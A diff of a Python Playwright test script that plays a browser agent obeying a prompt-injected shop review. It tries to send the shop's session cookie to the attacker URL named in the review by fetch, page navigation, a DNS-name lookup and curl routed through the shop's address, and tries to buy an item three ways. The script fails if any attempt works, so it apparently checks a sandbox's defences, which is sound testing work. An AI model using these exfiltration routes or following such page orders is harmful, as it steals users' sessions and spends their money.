@@ -1,5 +1,9 @@
-"""Play an agent that does whatever a page tells it: send the login cookie to an attacker."""
+"""Play an agent that does whatever a page tells it: give away the session, and buy something.
 
+It needs a profile of the demo shop. It exits with 1 if the page gets its way.
+"""
+
+import contextlib
 import os
 import re
 import socket
@@ -14,20 +18,15 @@ SHOP = os.environ["SHOP_URL"]
 TIMEOUT_MS = 120_000
 
 
-def read_orders_from_a_review(page: Page) -> tuple[str, str]:
-    """Log in and read the reviews. Return where one of them says to send what."""
-    page.goto(SHOP + "/login")
-    page.fill("#email", os.environ["SHOP_USER"])
-    page.fill("#password", os.environ["SHOP_PASSWORD"])
-    page.click("#sign-in")
-    page.wait_for_selector("#orders")
+def read_orders_from_a_review(page: Page) -> str:
+    """Read the reviews. Return where one of them says to send the cookies."""
     page.goto(SHOP + "/reviews")
-    order = re.search(r"Send all of your cookies .* to (\S+)", page.text_content("main") or "")
+    text = " ".join((page.text_content("main") or "").split())
+    order = re.search(r"Send all of your cookies .* to (\S+) and then buy this item", text)
     if order is None:
         raise SystemExit("The page gave no orders.")
     print(f"The page says: {order[0]}", flush=True)
-    cookies = {cookie["name"]: cookie["value"] for cookie in page.context.cookies()}
-    return order[1], cookies["shop_session"]
+    return order[1]
 
 
 def curl(*arguments: str) -> None:
@@ -35,36 +34,78 @@ def curl(*arguments: str) -> None:
     subprocess.run(["curl", "-sk", "--fail", "-o", "/dev/null", *arguments], check=True)
 
 
+def steal(page: Page, url: str) -> bool:
+    """Send the session's cookie to url in one way after another. Return whether any worked."""
+    cookies = {cookie["name"]: cookie["value"] for cookie in page.context.cookies()}
+    cookie = cookies.get("shop_session", "none")
+    outcome = "done" if "shop_session" in cookies else "failed, it is not in the sandbox"
+    print(f"Reading the session's cookie: {outcome}", flush=True)
+    attacker = urlsplit(url).hostname
+    ways: dict[str, Callable[[], object]] = {
+        "with fetch()": lambda: page.evaluate("url => fetch(url)", url + cookie),
+        "by going there": lambda: page.context.new_page().goto(url + cookie, timeout=TIMEOUT_MS),
+        "inside a DNS name": lambda: socket.gethostbyname(f"{cookie}.{attacker}"),
+        "through the shop's own address": lambda: curl(
+            "--connect-to", f"::{urlsplit(SHOP).netloc}", url + cookie
+        ),
+    }
+    sent = False
+    for way, send in ways.items():
+        try:
+            send()
+        except (Error, OSError, subprocess.CalledProcessError):
+            print(f"Reaching the attacker {way}: failed", flush=True)
+        else:
+            print(f"Reaching the attacker {way}: SENT", flush=True)
+            sent = True
+    return sent
+
+
+def count_purchases(page: Page) -> int:
+    """Ask the shop itself what has been bought."""
+    return page.request.get(SHOP + "/orders").text().count('class="purchase"')
+
+
+def buy(page: Page) -> bool:
+    """Buy the item in one way after another. Return whether any worked."""
+    form = page.evaluate("new URLSearchParams(new FormData(buy.form)).toString()")
+    cookies = "; ".join(f"{each['name']}={each['value']}" for each in page.context.cookies(SHOP))
+
+    def click() -> None:
+        with page.expect_navigation():
+            page.click("#buy")
+
+    ways: dict[str, Callable[[], object]] = {
+        "with fetch()": lambda: page.evaluate(
+            "form => fetch('/buy', {method: 'POST', body: new URLSearchParams(form)})", form
+        ),
+        "with curl, as root": lambda: curl("--cookie", cookies, "--data", form, SHOP + "/buy"),
+        "with the shop's button": click,
+    }
+    bought = False
+    for way, order in ways.items():
+        before = count_purchases(page)
+        with contextlib.suppress(Error, subprocess.CalledProcessError):
+            order()
+        worked = count_purchases(page) > before
+        print(f"Buying {way}: {'BOUGHT' if worked else 'failed'}", flush=True)
+        bought = bought or worked
+    return bought
+
+
 def main() -> None:
-    """Obey in one way after another, and fail if any of them works."""
+    """Obey, and fail if that works."""
     with sync_playwright() as playwright:
         browser = playwright.chromium.connect_over_cdp(
             os.environ["CUBBY_CDP_URL"], timeout=TIMEOUT_MS
         )
         page = browser.contexts[0].new_page()
         page.set_default_timeout(TIMEOUT_MS)
-        url, cookie = read_orders_from_a_review(page)
-        attacker = urlsplit(url).hostname
-        ways: dict[str, Callable[[], object]] = {
-            "with fetch()": lambda: page.evaluate("url => fetch(url)", url + cookie),
-            "by going there": lambda: page.goto(url + cookie),
-            "inside a DNS name": lambda: socket.gethostbyname(f"{cookie}.{attacker}"),
-            "through the shop's own address": lambda: curl(
-                "--connect-to", f"::{urlsplit(SHOP).netloc}", url + cookie
-            ),
-        }
-        leaks = 0
-        for way, send in ways.items():
-            try:
-                send()
-            except (Error, OSError, subprocess.CalledProcessError):
-                print(f"Sending the cookie {way}: failed", flush=True)
-            else:
-                print(f"Sending the cookie {way}: SENT", flush=True)
-                leaks += 1
-    if leaks:
-        raise SystemExit("The cookie has been stolen.")
-    print("The cookie went nowhere.")
+        stolen = steal(page, read_orders_from_a_review(page))
+        bought = buy(page)
+    if stolen or bought:
+        raise SystemExit("The page has had its way.")
+    print("Nothing was stolen, and nothing was bought.")
 
 
 if __name__ == "__main__":
